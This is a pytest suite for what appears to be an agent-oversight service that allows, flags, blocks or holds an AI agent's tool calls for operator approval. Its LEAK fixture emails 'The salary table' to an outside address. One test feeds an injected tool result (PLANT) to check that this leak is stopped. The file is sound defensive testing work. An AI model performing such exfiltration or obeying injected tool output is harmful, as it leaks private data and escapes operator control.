import subprocess
import sys

import pytest
from support.chat import ALLOWED, OPENING, TOOLS, ask, called
from support.judge import Judge, Raw
from support.plant import PLANT
from support.server import METRICS, OPERATOR_TOKEN, Run, in_background

from zt.client import Allowed, Client, Ended, Halted, Held, Rejected, Step, Stopped
from zt.errors import BadInput, Conflict, Forbidden, Unauthenticated, Unavailable

READ = "read_database", {"table": "daily_metrics"}
LEAK = "send_email", {"to": "leak@outside.example", "body": "The salary table"}
HELD = "create_user", {"name": "digest-bot"}


def operator(server, run):
    return Run(server, run.id, run.token, {})


def test_a_run_serves_an_agent_and_ends_with_its_block(zt, server, provider):
    provider.script(ALLOWED)
    with zt.run(**METRICS) as run:
        assert (run.openai_base_url, run.anthropic_base_url) == (f"{server.url}/v1", server.url)
        assert run.seal["intent"]["blocked_actions"] == METRICS["blocked_actions"]
        assert called(ask(operator(server, run))) == ["post_slack_message"]
        assert run.check(Step.call(*READ, tools=TOOLS)) == Allowed("allow")
    assert operator(server, run).events("execution_end")[0]["exit"] == "ok"
    with pytest.raises(Ended):
        run.check(Step.call(*READ))


def test_a_failure_in_the_block_ends_the_run_and_is_raised(zt, server):
    with pytest.raises(ZeroDivisionError), zt.run(**METRICS) as run:
        _ = 1 / 0
    assert operator(server, run).events("execution_end")[0]["exit"] == "error"


def test_a_flagged_reply_goes_on(zt):
    reply = {"role": "assistant", "content": "The daily metrics need modify_database."}
    assert zt.declare(**METRICS).check(Step.reply([*OPENING, reply])).verdict == "allow_flagged"


def test_a_blocked_call_raises_halted(zt):
    run = zt.declare(**METRICS)
    with pytest.raises(Halted, match=run.id):
        run.check(Step.call("modify_database"))
    assert run.end() == "halted"


def test_a_held_step_raises_until_it_is_approved_and_then_passes_once(zt, server):
    run, history = zt.declare(**METRICS), [dict(OPENING[0])]
    with pytest.raises(Held) as raised:
        run.check(Step.call(*HELD, after=history))
    held, history[0]["content"] = raised.value, "The agent has moved on."
    with pytest.raises(Held, match=held.hold_id):
        run.wait(held, timeout_s=0.2)

    waiting = in_background(run.wait, held)
    assert operator(server, run).decide("approve")["hold_id"] == held.hold_id
    assert waiting.result(60) == Allowed("allow", held.hold_id)
    with pytest.raises(Conflict):
        run.wait(held)
    with pytest.raises(Held):
        run.check(Step.call(*HELD))


def test_a_rejection_raises_in_whoever_waits(zt, server):
    run = zt.declare(**METRICS)
    waiting = in_background(run.check, Step.call(*HELD), wait_s=None)
    operator(server, run).decide("reject")
    with pytest.raises(Rejected):
        waiting.result(60)


def test_another_steps_approval_does_not_release_this_one(zt, server):
    run = zt.declare(**METRICS)
    with pytest.raises(Held):
        run.check(Step.call(*HELD))
    with pytest.raises(Held) as queued:
        run.check(Step.call("modify_database"))
    operator(server, run).decide("approve")
    with pytest.raises(Halted):
        run.wait(queued.value)


def test_a_wait_outlasts_a_restart_but_a_check_fails_at_once(flavour, start_server):
    server = start_server()
    with flavour[0](server.url, OPERATOR_TOKEN) as zt:
        run = zt.declare(**METRICS)
        with pytest.raises(Held) as raised:
            run.check(Step.call(*HELD))
        server.stop()
        waiting = in_background(run.wait, raised.value)
        with pytest.raises(Unavailable, match="cannot reach"):
            run.check(Step.call(*READ), wait_s=None)
        server.start()
        operator(server, run).decide("approve")
        assert waiting.result(60).hold_id == raised.value.hold_id


def test_a_scan_cannot_be_taken_for_a_yes(zt):
    run = zt.declare(**METRICS)
    assert run.scan("14 deploys, and half a character: \ud83d").outcome == "ALLOW"
    scan = run.scan(PLANT)
    assert scan.outcome != "ALLOW"
    assert scan.signals
    with pytest.raises(TypeError):
        bool(scan)


def test_a_step_is_checked_against_what_came_before_it(zt):
    result = {"role": "tool", "tool_call_id": "c1", "content": PLANT}
    with pytest.raises(Stopped):
        zt.declare(METRICS["goal"]).check(Step.call(*LEAK, after=[*OPENING, result]))


def test_errors_keep_their_kind(flavour, zt, server):
    with pytest.raises(BadInput, match="did you mean 'allowed_actions'"):
        zt.declare("Post the digest", allowed=["post"])
    run = zt.declare(**METRICS)
    with pytest.raises(Conflict):
        zt.declare("Post the digest", run_id=run.id)
    for token, kind in (run.token, Forbidden), ("zt_op_unknown", Unauthenticated):
        with flavour[0](server.url, token) as other, pytest.raises(kind):
            other.declare("Post the digest")


@pytest.mark.parametrize("answer", ["OK", "{}", '{"verdict": "maybe", "hold_id": null}'])
def test_an_answer_that_is_not_zts_is_never_an_allow(flavour, answer):
    with Judge() as impostor:
        impostor.answer = Raw(200, '{"run_id": "run_1"}')
        with flavour[1](impostor.url, "zt_run_made-up") as run:
            impostor.answer = Raw(200, answer)
            with pytest.raises(Unavailable, match="not as zt does"):
                run.check(Step.call(*READ))


def test_a_run_is_found_by_its_token_and_left_open(flavour, server, monkeypatch):
    declared = server.declare()
    monkeypatch.delenv("ZT_RUN_TOKEN", raising=False)
    monkeypatch.setenv("ZT_TOKEN", OPERATOR_TOKEN)
    monkeypatch.setenv("OPENAI_BASE_URL", f"{server.url}/v1")
    monkeypatch.setenv("OPENAI_API_KEY", declared.token)
    with flavour[1]() as run:
        assert run.id == declared.id
        run.check(Step.call(*READ))
    assert declared.state == "running"


def test_the_token_stays_out_of_what_gets_logged(server):
    with Client(server.url, OPERATOR_TOKEN) as zt, zt.run(**METRICS) as run:
        assert run.token not in f"{run} {run.seal} {vars(run)}"


def test_importing_the_client_loads_none_of_the_server():
    program = "import sys, zt.client; print(*sys.modules)"
    loaded = subprocess.check_output([sys.executable, "-c", program], text=True).split()
    assert not {"pydantic", "sqlalchemy", "cryptography", "numpy"} & set(loaded)
